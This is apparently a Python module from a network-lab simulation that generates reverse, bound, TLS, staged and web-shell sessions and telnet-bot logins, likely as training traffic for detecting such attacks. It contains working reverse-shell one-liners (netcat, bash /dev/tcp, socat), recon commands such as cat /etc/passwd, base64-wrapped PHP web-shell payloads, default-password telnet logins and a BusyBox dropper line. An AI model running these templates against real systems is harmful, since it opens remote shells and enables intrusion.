"""Reverse, bound and web shells, and bots that log in by telnet."""

import struct
from collections.abc import Callable

from simulation.lab.host import LabError
from simulation.lab.network import Lab
from simulation.lab.recipe import attack
from simulation.lab.training.attacks import consoles, injections, programs, web
from simulation.lab.training.attacks.cast import Cast, Scene, b64, run_together
from simulation.lab.training.attacks.dialogue import Dialogue, Turn, answer, ask, play, swapped

_COMMANDS = (
    *(
        "id",
        "whoami",
        "pwd",
        "uname -a",
        "hostname",
        "ls",
        "ls -la",
        "ls -l /etc",
        "cat /etc/passwd",
        "cd /tmp",
    ),
    *("ifconfig", "ip a", "netstat -an", "cat /etc/hosts", "echo ok", "which python", "sudo -l", "date"),
)
_SHELLS = (
    "exec:sh,stderr",
    "exec:'sh -i',stderr",
    "exec:'bash -i',stderr",
    "exec:'bash -i',pty,stderr,setsid,sane",
    "exec:'ash -l',pty,stderr,setsid,sane",
    "exec:'sh -i',pty,stderr,setsid,sane",
)
_CALLERS = (
    "nc -e /bin/sh {ip} {port}",
    "ncat -e /bin/bash {ip} {port}",
    "bash -c 'bash -i >& /dev/tcp/{ip}/{port} 0>&1'",
    "bash -c 'sh -i >& /dev/tcp/{ip}/{port} 0>&1'",
    *(f"socat tcp:{{ip}}:{{port}} {shell}" for shell in _SHELLS),
)
_PORTS = (4444, 4444, 443, 80, 1337, 1234, 9001, 5555, 8080, 31337)


def _real_shells(lab: Lab, *, bound: bool) -> None:
    listeners, callers = [], []
    scenes = Cast(lab, "tcp").scenes(30, inbound=bound)
    for scene, port in zip(scenes, lab.chance.sample(range(1025, 32000), len(scenes)), strict=True):
        lines = [*scene.chance.sample(_COMMANDS, scene.number(1, 6)), "id", "exit"]
        typing = scene.typing(lines)
        if bound:
            shell = scene.pick(
                f"nc -l -p {port} -e /bin/sh", *(f"socat tcp-listen:{port} {each}" for each in _SHELLS)
            )
            listener, caller = shell, f"({typing}) | timeout 20 nc {scene.server.ip} {port}"
        else:
            listener = f"socat tcp-listen:{port} system:'. /tmp/{port}; sleep 1 & exec cat >&2'"
            scene.server.write(f"/tmp/{port}", typing)
            caller = f"timeout 20 {scene.pick(*_CALLERS).format(ip=scene.server.ip, port=port)}"
        listeners.append(scene.server.serve(listener, port))
        callers.append((scene, caller))
    output = run_together(callers, 4) + "".join(listener.output for listener in listeners)
    if output.count("uid=") < len(scenes) // 2:
        raise LabError(f"most shells did not answer: {output[-500:]}")


@attack("shell")
def real_reverse_shells(lab: Lab) -> None:
    """netcat, ncat, socat and bash hand out real shells, with and without a terminal."""
    _real_shells(lab, bound=False)


@attack("shell")
def real_bound_shells(lab: Lab) -> None:
    """netcat and socat listen with real shells, with and without a terminal."""
    _real_shells(lab, bound=True)


def _session(
    scene: Scene, console: Callable[[Scene], tuple[str, str]], banner: str, prompt: str
) -> list[Turn]:
    """The shell is the client."""
    echoes, by_line, pace = bool(prompt) and scene.often(0.6), scene.often(0.25), scene.scale(0.2, 8)
    turns = [ask(banner), ask(prompt)] if scene.often() else [ask(banner + prompt)]
    for _ in range(scene.size(1, 14)):
        command, output = console(scene)
        turns += [answer(f"{command}\n", pace * scene.scale(0.4, 2.5)), ask(f"{command}\n" * echoes)]
        parts = (
            [*output.splitlines(keepends=True), prompt]
            if by_line
            else scene.pick([output, prompt], [output + prompt])
        )
        turns += [ask(part, scene.scale(0.0005, 0.02)) for part in parts]
    return turns + [answer("exit\n", pace)] * scene.often()


def _windows(scene: Scene) -> list[Turn]:
    folder = scene.pick("C:\\Windows\\system32", f"C:\\Users\\{scene.word()}\\Desktop", "c:\\inetpub", "C:\\")
    version = scene.one_of("5.1.2600 6.1.7601 6.3.9600 10.0.17763.107 10.0.19045.2965")
    rights = scene.pick(
        "(c) Microsoft Corporation. All rights reserved.", "(C) Copyright 1985-2001 Microsoft Corp."
    )
    console = f"Microsoft Windows [Version {version}]\r\n{rights}\r\n", f"\r\n{folder}>"
    powershell = scene.pick("", f"Windows PowerShell\r\n{rights}\r\n\r\n"), f"PS {folder}> "
    return _session(scene, consoles.windows, *scene.pick(console, console, powershell))


def _unix(scene: Scene) -> list[Turn]:
    full = f"{scene.one_of('root www-data admin')}@{scene.word()}:{scene.one_of('~ / /var/www/html')}$ "
    banner = scene.pick(
        "", "", "/bin/sh: 0: can't access tty; job control turned off\n", consoles.unix(scene)[1]
    )
    return _session(scene, consoles.unix, banner, scene.pick("", "", "$ ", "# ", full, "sh-4.2$ "))


def _either(scene: Scene) -> list[Turn]:
    return scene.pick(_windows, _unix)(scene)


@attack("shell")
def reverse_consoles(lab: Lab) -> None:
    """Windows and Unix consoles call back."""
    play(lab, lambda scene: Dialogue(scene.port(*_PORTS), _either(scene)), 80, seconds=20)


@attack("shell")
def bound_consoles(lab: Lab) -> None:
    """Windows and Unix consoles listen."""
    play(lab, lambda scene: Dialogue(scene.port(*_PORTS), swapped(_either(scene))), inbound=True, seconds=20)


@attack("shell")
def tls_consoles(lab: Lab) -> None:
    """Consoles call back inside TLS, with a self-signed certificate and mostly no server name."""
    play(lab, lambda scene: Dialogue(scene.port(*_PORTS), _either(scene), tls=True), 30, seconds=20)


@attack("shell")
def staged_sessions(lab: Lab) -> None:
    """A stager gets a length and a stage; a console or masked records follow."""

    def draw(scene: Scene) -> Dialogue:
        stage = scene.pick(programs.pe(scene), programs.elf(scene), programs.code(scene, 36, 400))
        turns = [answer(scene.pick(b"", *[struct.pack("<I", len(stage))] * 3)), answer(stage)]
        if scene.often(0.4):
            return Dialogue(scene.port(*_PORTS), turns + _either(scene))
        for _ in range(scene.number(3, 20)):
            order, result = (scene.noise(4) * 6 + scene.noise(16 * scene.size(4, most)) for most in (12, 100))
            turns += [answer(order, scene.scale(0.01, 3)), ask(result)]
        return Dialogue(scene.port(*_PORTS), turns)

    play(lab, draw, 50, seconds=18)


@attack("shell")
def web_shells(lab: Lab) -> None:
    """Commands go to a planted page: plain, in base64, inside script code, or encrypted."""

    def draw(scene: Scene) -> Dialogue:
        client, key, mark = web.Client(scene), scene.one_of("cmd c x exec pass z0 0"), scene.token(3, 12)
        page = f"/{scene.one_of('uploads images tmp files')}/{injections.server_page(scene)[0]}"
        style = scene.pick("query", "query", "form", "base64", "script", "script", "encrypted")

        def exchange() -> list[Turn]:
            command, output = consoles.either(scene)
            wrapper = (
                f'@ini_set("display_errors","0");echo "{mark}";$r=base64_decode("{b64(command)}");print($r);'
            )
            script = scene.pick(wrapper * scene.size(1, 8), f"@print(base64_decode('{b64(wrapper * 4)}'));")
            body, result = {
                "base64": (f"{key}={b64(command)}", b64(output)),
                "script": (f"{key}={web.escaped(scene, script)}", f"{mark}{output}{mark}"),
                "encrypted": (b64(scene.noise(60, 4000)), b64(scene.noise(16, 2000))),
            }.get(style, (f"{key}={web.escaped(scene, command)}", scene.pick(output, f"<pre>{output}</pre>")))
            request = client.request(f"{page}?{body}") if style == "query" else client.request(page, body)
            return request + client.response(result)

        return client.dialogue((exchange() for _ in range(scene.pick(1, 1, 1, 3, 6))), scene.scale(0.5, 4))

    play(lab, draw, 80, inbound=True)


@attack("shell")
def telnet_bots(lab: Lab) -> None:
    """A bot logs in with a default password, looks for BusyBox, and names a file to fetch."""

    def draw(scene: Scene) -> Dialogue:
        end, applet, prompt = (
            scene.pick("\r\n", "\r\n", "\n", "\0\r\n"),
            scene.token(5, 7).upper(),
            scene.pick("# ", "~ $ "),
        )
        user, options = (
            scene.one_of("root admin guest support"),
            b"\xff\xfd\x01\xff\xfd\x1f\xff\xfb\x01\xff\xfb\x03",
        )
        turns = [answer(options), ask(b"\xff\xfc\x01\xff\xfc\x1f")] * scene.often(0.7)
        turns += [answer(f"\r\n{scene.word()} login: "), ask(user + end), answer(f"{user}\r\nPassword: ")]
        turns += [
            ask(scene.pick("admin", "12345", scene.word()) + end),
            answer(f"\r\n{prompt}", scene.scale(0.01, 1)),
        ]
        lines = [
            (word, f"-sh: {word}: not found\n")
            for word in ("enable", "system", "shell")[: scene.number(0, 3)]
        ]
        lines += [
            ("sh", ""),
            (f"/bin/busybox {applet}", f"{applet}: applet not found\n"),
            consoles.unix(scene),
        ]
        written = "".join(f"\\x{byte:02x}" for byte in programs.elf(scene)[:64])
        lines += [(injections.fetch(scene), ""), (f"/bin/busybox echo -ne '{written}' >> .{applet}", "")]
        for line, output in lines[: scene.number(3, len(lines))]:
            turns += [
                ask(line + end, scene.scale(0.001, 0.5)),
                answer(f"{line}\n{output}{prompt}".replace("\n", "\r\n")),
            ]
        return Dialogue(scene.pick(23, 23, 23, 2323), turns)

    play(lab, draw, 50, inbound=True)
